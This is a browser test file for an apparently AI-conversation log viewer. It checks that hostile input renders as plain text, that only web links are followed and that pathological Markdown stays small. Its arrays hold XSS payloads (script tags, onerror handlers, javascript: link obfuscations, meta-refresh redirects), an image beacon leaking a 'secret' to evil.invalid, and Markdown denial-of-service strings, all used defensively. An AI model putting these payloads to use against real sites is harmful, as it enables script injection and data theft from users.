// Every test here also fails on a request to another origin, a policy violation, a dialog or an exception.
import { expect, test } from "vitest";
import { turn } from "../support/turn.ts";
import { eventually, inBrowser, overflowing, PHONE, settled, textsOf } from "./browser.ts";

const HTML = [
  "<script>alert(1)</script>",
  '<img src="https://evil.invalid/a.png" onerror="alert(2)">',
  '<svg onload="alert(3)"><use href="//evil.invalid/a.svg#a"/></svg>',
  '<iframe srcdoc="<script>alert(4)</script>"></iframe>',
  '<form action="/v1/tokens"><input name="token" autofocus onfocus="alert(5)"><button>Sign in</button></form>',
  "<style>body { display: none }</style>",
  '<div style="position: fixed; inset: 0" id="token">cover</div>',
  '<meta http-equiv="refresh" content="0; url=//evil.invalid"><base href="//evil.invalid">',
  "<!-- hidden instructions -->",
];

const LINKS = [
  "[a](javascript:alert(1))",
  "[b](JaVa&#83;cript:alert(1))",
  "[c](<java\tscript:alert(1)>)",
  "<javascript:alert(1)>",
  "[d](data:text/html,hello)",
  "[e](vscode://file/etc/passwd)",
  "[f](//evil.invalid) [g](/v1/export) [h](#/status) [i](src/a.ts)",
  "![pixel](https://evil.invalid/p.png?secret=1) ![own](/viewer/icon.svg) ![inline](data:image/png;base64,AAAA)",
  '[docs](https://example.com/a "x\\" onclick=\\"alert(1)")',
  '```"><img src=x onerror=alert(1)>\n</pre><script>alert(1)</script>\n```',
];

const MARKDOWN_TAGS = "div p pre code span button svg path a br h3 ul ol li em strong s blockquote".split(" ");

const PATHOLOGICAL = {
  brackets: "[".repeat(700_000),
  quotes: `${"> ".repeat(5000)}innermost`,
  lists: `${"- ".repeat(5000)}innermost`,
  emphasis: `${"*".repeat(5000)}innermost${"*".repeat(5000)}`,
  "sparse tables": `${"|a".repeat(250)}|\n${"|-".repeat(250)}|\n${"x\n".repeat(250)}\n`.repeat(60),
  references: `[a]: https://example.com/${"a".repeat(5000)}\n\n${"[a] ".repeat(20_000)}`,
  "code for the highlighter": `\`\`\`html\n${"<".repeat(90_000)}`,
  "one word": "W".repeat(768 * 1024),
  "combining marks": `Z${"\u0301\u0489".repeat(190_000)}`,
};

inBrowser("hostile text", (rig) => {
  async function show(prompt, response, options = {}) {
    const t = turn();
    await rig.server.sendAll(t.pair(prompt, response));
    const page = await rig.open(`#/conversations/${t.conversation}`, options);
    await page.locator(".exchange").waitFor();
    return page;
  }

  const strangeTags = (page) =>
    page
      .locator(".captured *")
      .evaluateAll(
        (all, known) => all.map((each) => each.localName).filter((tag) => !known.includes(tag)),
        MARKDOWN_TAGS,
      );

  test("HTML stays visible as text, in either half", async () => {
    const page = await show(HTML.join("\n\n"), HTML.join("\n\n"));
    await textsOf(page, ".prompt").toEqual([HTML.join("\n\n")]);
    await textsOf(page, ".response p").toEqual(HTML);
    expect(await strangeTags(page)).toEqual([]);
  });

  test("only web links can be followed, and no image is loaded", async () => {
    const page = await show("Links", LINKS.join("\n\n"));
    const links = await page
      .locator(".captured a")
      .evaluateAll((all) => all.map((a) => [a.href, a.rel, a.attributes.length]));
    expect(links).toEqual([
      ["https://evil.invalid/p.png?secret=1", "noopener noreferrer", 4],
      ["https://example.com/a", "noopener noreferrer", 4],
    ]);
    expect(await strangeTags(page)).toEqual([]);
    await page.getByText("pixel (not loaded)").waitFor();
  });

  test("every other field is text too, on every page, and none widens a phone's screen", async () => {
    const evil = `<img src=x onerror=alert(1)>${"w".repeat(150)}`;
    const t = turn({ conversation_id: evil, model: evil, user_email: evil, workspace_roots: [`/${evil}`] });
    const next = turn({ conversation_id: evil, user_email: evil });
    const notes = {
      subagent_type: evil,
      status: evil,
      task: evil,
      summary: evil,
      rule: evil,
      action: evil,
      reason: evil,
      detail: evil,
    };
    const headers = { "turnlog-sender": `id=${evil.slice(0, 60)}; version=<b>1; backlog=99` };
    const events = [
      t.prompt(`needle ${evil}`, { [evil]: evil }),
      t.edit(evil),
      t.response(evil),
      t.stop(),
      t.delegation(notes),
    ];
    await rig.server.sendAll([...events, t.event("turnlogLoopDecision", notes), t.event(evil)], { headers });
    await rig.server.sendAll([...next.pair(), next.stop("completed", { loop_count: 1 })]);
    await rig.server.send({ hook_event_name: "stop", [evil]: 1 });
    await eventually(async () => (await rig.server.get("/v1/rejections")).rejections.length).toBe(1);

    const page = await rig.open("", PHONE);
    const id = encodeURIComponent(evil);
    for (const [hash, ready] of [
      [`exchanges?q=needle&model=${id}`, ".row mark"],
      [`conversations/${id}`, ".loop"],
      ["usage", ".breakdown"],
      ["status", ".records"],
    ]) {
      await page.goto(`${rig.server.url}/#/${hash}`);
      await page.locator(ready).first().waitFor();
      await settled(page);
      for (const summary of await page.locator("summary").all()) await summary.click();
      expect(await page.locator("main").textContent(), hash).toContain("<img src=x onerror=alert(1)>");
      expect(await page.locator("main :is(img, b)").count(), hash).toBe(0);
      expect(await overflowing(page), hash).toEqual([]);
    }
  });

  test("a conversation of many heavy texts formats only those near the view, and still holds them all", async () => {
    const turns = Array.from({ length: 20 }, () => turn({ conversation_id: "heavy" }));
    await Promise.all(turns.map((t) => rig.server.sendAll(t.pair("Look", "*a* ".repeat(2500)))));
    const page = await rig.open("#/conversations/heavy");
    await eventually(() => page.locator(".response").count()).toBe(20);
    expect(await page.locator(".response .prose").count()).toBeLessThan(5);
    const last = page.locator(".response").last();
    expect(await last.textContent()).toBe("*a* ".repeat(2500));
    await last.evaluate((element) => element.scrollIntoView());
    await eventually(() => last.locator("em").count()).toBe(2500);
  });

  test("pathological Markdown stays small and shows its text, folded or not", async () => {
    const page = await rig.open();
    const size = () => page.evaluate(() => document.querySelectorAll(".response *").length);
    for (const [name, text] of Object.entries(PATHOLOGICAL)) {
      const t = turn();
      await rig.server.sendAll(t.pair(name, text));
      await page.goto(`${rig.server.url}/#/conversations/${t.conversation}`);
      await textsOf(page, ".prompt").toEqual([name]);
      expect(await size(), name).toBeLessThan(30_000);
      if (text.length > 12_000) {
        await page.locator(".unfold").click();
        await page.locator(".unfold[aria-expanded=true]").waitFor();
      }
      expect(await size(), name).toBeLessThan(30_000);
      expect(await page.locator(".response .captured").textContent(), name).toContain(text.trim().slice(-9));
      expect(await overflowing(page), name).toEqual([]);
    }
  });
});
